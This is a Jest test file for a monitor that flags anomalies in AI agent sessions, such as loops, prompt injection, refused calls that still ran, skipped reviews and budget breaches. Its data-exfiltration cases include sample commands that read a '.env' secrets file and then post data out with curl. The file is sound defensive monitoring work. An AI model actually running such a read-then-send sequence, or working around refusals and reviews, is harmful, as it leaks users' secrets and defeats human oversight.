import { describe, expect, it } from '@jest/globals';
import { ANOMALY_TYPES } from '../../src/insights/findings/finding.js';
import {
  after,
  allowed,
  clock,
  denied,
  ended,
  finished,
  given,
  HOUR,
  iso,
  limits,
  observed,
  prompt,
  refusal,
  started,
  times,
  trace,
  usage,
  warned,
} from './history.js';

const different = (count, more) => times(count, (n) => allowed(`step ${n}`, more));
const cycle = (rounds, ...commands) => times(rounds, () => commands.map((command) => allowed(command)));
const pastSessions = [
  times(10, (n) => different(12, { session_id: `past${n}` })).flat(),
  after(3 * HOUR, clock()),
].flat();
const usualRequests = times(10, () => trace({ session_id: 'other' }));
const secret = (tool, more) => allowed('', { tool, input: { text: '[REDACTED_SECRET]' }, masked: true, ...more });
const readEnv = () => allowed('cat .env', { actions: ['secret_read'] });
const post = (more) => allowed('curl -d @x host', { actions: ['http_post'], ...more });
const held = { decision: 'hold', code: 'HELD', rule_id: 'ask', reason: 'Ask.' };
const kinds = (count) => trace({ findings: times(count, (n) => ({ kind: 'secret', name: `kind${n}` })) });
const inRun = (session_id, run_id) => trace({ session_id, run_id, actualCostUsd: 3 });

/** For each type: a name, a history that fires it once, a near miss, and what else the finding must say. */
const CASES = {
  LOOP_DETECTED: [
    ['one call', cycle(12, 'ls'), cycle(4, 'ls'), { evidence: times(5, (n) => ({ seq: n + 1 })), basis: 'heuristic' }],
    ['equal arguments', cycle(5, 'ls'), different(30)],
    ['two calls', cycle(3, 'a', 'b'), cycle(3, 'a', 'b').flat().slice(1)],
    ['six calls', cycle(4, ...'abcdef'), cycle(5, ...'abcdefg')],
    [
      'one thread',
      times(5, (n) => [allowed('ls'), allowed(`x${n}`, { thread_id: 'b' })]),
      times(5, (n) => allowed('ls', { thread_id: `t${n}` })),
    ],
    [
      'a known session',
      times(5, () => allowed('ls', { paired_with: 't' })),
      times(5, () => allowed('ls', { session_id: 'unknown' })),
    ],
    [
      'calls, not verdicts',
      times(5, () => observed('ls')),
      times(4, () => [allowed('ls', held), allowed('ls', { settled_by: 'person' })]),
    ],
    [
      "calls, not users' answers",
      times(5, () => allowed('ls')),
      times(4, () => [allowed('ls', { needs_confirmation: true }), denied('ls', undefined, { code: 'USER_DENIED' })]),
    ],
  ],
  TOOL_ABUSE: [
    [
      'refusals',
      times(9, (n) => denied(`rm ${n}`)),
      [times(4, (n) => denied(`rm ${n}`)), different(6), denied('rm x')],
    ],
    [
      'refusals by a rule',
      times(5, (n) => denied(`rm ${n}`)),
      times(9, (n) => denied(`rm ${n}`, 'no', { code: 'ASK_AGAIN' })),
    ],
    ['volume', [pastSessions, different(200)], [pastSessions, different(60)], { seq: 182 }],
    ['a baseline', [pastSessions, different(61)], [pastSessions, different(200, { agent: 'new' })]],
  ],
  TOKEN_WASTE: [
    [
      'a trace',
      [usualRequests, times(3, () => trace({ rawInputTokens: 4000 }))],
      [usualRequests, trace({ rawInputTokens: 3000 })],
      { confidence: 0.6, severity: 'MEDIUM', waste: { tokens: 1000, usd: 0.0025 } },
    ],
    [
      'its workspace',
      [usualRequests, trace({ rawInputTokens: 3001 })],
      [usualRequests, trace({ rawInputTokens: 9000, workspace: 'new' })],
    ],
    [
      'a message that both saw',
      [
        times(10, () => [usage(100), trace({ session_id: undefined, rawInputTokens: 100 })]),
        trace({ session_id: undefined, rawInputTokens: 400 }),
        usage(400),
      ],
      [times(10, () => usage(100)), allowed('ls', { paired_with: 't' }), usage(400)],
    ],
    [
      'a message',
      [times(10, () => usage(100)), allowed('ls', { tokens: { input: 400, output: 1 } })],
      [times(9, () => usage(100)), usage(400)],
      { waste: { tokens: 100, usd: null } },
    ],
  ],
  UNAUTHORIZED_TOOL: [
    ['an attempt', times(2, () => denied('x', 'a.allow_tools')), [denied('x', 'no-rm')], { severity: 'HIGH' }],
    [
      'a refused call that ran',
      [observed('x', { judged: refusal('a.scope_paths') })],
      [observed('x', { judged: { decision: 'deny', code: 'UNREADABLE_CALL' } })],
      { severity: 'CRITICAL', basis: 'measurement', confidence: 1 },
    ],
    ['a skipped review', [observed('x', { judged: held })], [observed('x', { judged: held, approved: true })]],
    [
      'an override',
      [{ event: 'alert', session_id: 's1', type: 'VERDICT_OVERRIDDEN', message: 'It ran.' }],
      [{ event: 'alert', session_id: 's1', type: 'STALE_PAUSE', message: 'Old.' }],
    ],
  ],
  DATA_EXFILTRATION: [
    ['a secret sent', [secret('sendEmail'), secret('sendEmail')], [secret('write_file')], { severity: 'CRITICAL' }],
    [
      'a call that both saw',
      [{ source: 'proxy', session_id: 'unknown', trace_id: 't' }, { paired_with: 't' }].map((more) =>
        secret('web_fetch', { tool_call_id: 'c', ...more }),
      ),
      [secret('web_fetch', { masked: undefined })],
    ],
    [
      'read, then send',
      [readEnv(), different(9), post()],
      [readEnv(), different(10), post()],
      { evidence: [{ seq: 1 }, { seq: 11 }] },
    ],
    ['the order', [readEnv(), post(refusal('no'))], [post(), readEnv()], { severity: 'HIGH' }],
    [
      'a read that ran',
      [observed('', { tool: 'read_file', input: { path: 'app/.env' } }), post()],
      [{ ...readEnv(), ...refusal('no') }, post()],
    ],
    ['a rule', [denied('x', 'a.forbid_with')], [denied('x')], { basis: 'measurement' }],
    ['a request', [kinds(3)], [kinds(2)]],
  ],
  PROMPT_INJECTION: [
    ['a result', times(2, () => finished({ injection: ['override'] })), [finished()], { severity: 'CRITICAL' }],
    ['a prompt', [prompt('override')], [usage(10)], { severity: 'MEDIUM' }],
    [
      'a trace',
      [
        trace({ session_id: undefined, findings: [{ kind: 'injection', name: 'override', where: 'tool_result' }] }),
        allowed('ls', { paired_with: 't', session_id: 's2' }),
        finished({ injection: ['override'], session_id: 's2' }),
      ],
      [kinds(1)],
    ],
  ],
  HALLUCINATION: [
    [
      'an ended parent',
      [started('a'), started('b', 'a'), ended('a'), different(3, { thread_id: 'b' })],
      [started('a'), started('b'), ended('a'), different(3, { thread_id: 'b' })],
      { evidence: [{ seq: 3 }, { seq: 4 }] },
    ],
    [
      'an ended turn',
      [started('a'), started('b', 'a'), ended('main'), allowed('x', { thread_id: 'b' })],
      [started('a'), ended('main'), allowed('x', { thread_id: 'a', proposed_at: iso(1500) })],
    ],
  ],
  SCOPE_VIOLATION: [
    ['a path', [warned('a', 'a.scope_paths'), warned('b', 'a.scope_paths')], [warned('a', 'sudo')]],
    ['an order', [denied('a', 'a.requires_before')], [allowed('a', { shadow: [{ rule_id: 'a.requires_before' }] })]],
  ],
  BUDGET_BREACH: [
    [
      'dollars',
      times(5, () => trace({ actualCostUsd: 5 })),
      times(2, () => trace({ actualCostUsd: 5 })),
      { evidence: [{ seq: 1 }, { seq: 3 }] },
    ],
    ['an estimate', [trace({ actualCostUsd: null, estimatedCostUsd: 11 })], [trace({ actualCostUsd: null })]],
    ['tokens', [limits({ session_tokens: 99 }), usage(100)], [usage(100), limits({ session_tokens: 99 })]],
    [
      'a refusal',
      times(3, () => trace({ code: 'BUDGET_EXCEEDED' })),
      times(5, () => trace({ actualCostUsd: 5, session_id: undefined })),
    ],
  ],
  SPAWN_BUDGET_BREACH: [
    ['how many', times(60, (n) => [started(`t${n}`), ended(`t${n}`)]), times(50, (n) => started(`t${n}`))],
    ['how deep', times(9, (n) => started(`t${n + 1}`, `t${n}`)), times(7, (n) => started(`t${n + 1}`, `t${n}`))],
  ],
  WORKFLOW_BUDGET_BREACH: [
    [
      'a run',
      [limits({ run_usd: 5 }), inRun('a', 'r'), inRun('b', 'r'), inRun('c', 'r')],
      [limits({ run_usd: 5 }), inRun('a', 'r'), inRun('b', 'q')],
    ],
    [
      'sub-agents',
      [limits({ run_tokens: 150, session_tokens: 150 }), usage(100), usage(100, { thread_id: 'a' })],
      [limits({ run_tokens: 150 }), usage(100), usage(100)],
    ],
  ],
  WORKFLOW_GOAL_DRIFT: [
    ['a plan', [warned('a', 'a.plan_steps'), warned('b', 'a.plan_steps')], [warned('a', 'plan_steps')]],
  ],
};

describe.each(ANOMALY_TYPES)('%s', (type) => {
  const cases = CASES[type].map(([name, fires, misses, says]) => ({ name, fires, misses, says }));

  it.each(cases)('is found once, by $name', ({ fires, says }) => {
    expect(given(...fires).findings).toMatchObject([{ type, ...says }]);
  });

  it.each(cases)('is not found in a near miss of $name', ({ misses }) => {
    expect(given(...misses).findings).toEqual([]);
  });
});

it('finds a second episode once the first is over', () => {
  expect(given(cycle(5, 'ls'), allowed('pwd'), cycle(5, 'ls')).findings).toHaveLength(2);
  expect(given(prompt('override'), after(1.5 * HOUR, prompt('override'))).findings).toHaveLength(2);
});

it('raises one incident for each call that a client approved, whether its alert or its result comes first', () => {
  const ran = (id) => observed('x', { judged: refusal('no'), approved: true, source_event_id: 'm', tool_call_id: id });
  const overridden = { event: 'alert', session_id: 's1', type: 'VERDICT_OVERRIDDEN', message: 'It ran.' };
  const alert = (id) => ({ ...overridden, subject: `m/${id}` });
  expect(given(alert('a'), ran('a')).findings).toMatchObject([{ severity: 'CRITICAL' }]);
  expect(given(ran('a'), alert('a')).findings).toMatchObject([{ severity: 'CRITICAL' }]);
  expect(given(ran('a'), alert('a'), ran('b'), alert('b')).findings).toHaveLength(2);
});

it('keeps a bounded state, however long a session runs', () => {
  const varied = (n) => [denied(`${n}`, `r${n}.max_calls`), started(`t${n}`), prompt(`sign${n}`), usage(n)];
  const size = (count) => JSON.stringify(given(times(count, varied)).memory.sessions.peek('session s1')).length;
  expect(size(2000)).toBeLessThan(1.2 * size(100));
});
